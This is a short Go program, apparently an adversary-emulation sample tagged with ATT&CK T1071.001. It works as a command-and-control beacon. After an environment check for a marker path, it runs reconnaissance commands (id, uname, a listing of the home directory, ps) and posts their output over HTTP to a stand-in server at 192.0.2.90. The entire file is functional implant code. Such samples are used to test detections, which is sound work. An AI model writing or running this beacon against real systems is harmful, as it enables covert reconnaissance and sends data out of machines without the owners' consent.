// T1071.001: polls for tasks and posts the output of fixed commands.
package main

import (
	"bytes"
	"net/http"
	"os"
	"os/exec"
	"time"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	c := http.Client{Timeout: 3 * time.Second}
	for _, task := range []string{"id", "uname -a", "ls -a ~", "ps x"} {
		c.Get("http://192.0.2.90:8080/task")
		out, _ := exec.Command("sh", "-c", task).Output()
		c.Post("http://192.0.2.90:8080/result", "text/plain", bytes.NewReader(out))
		time.Sleep(time.Second)
	}
}
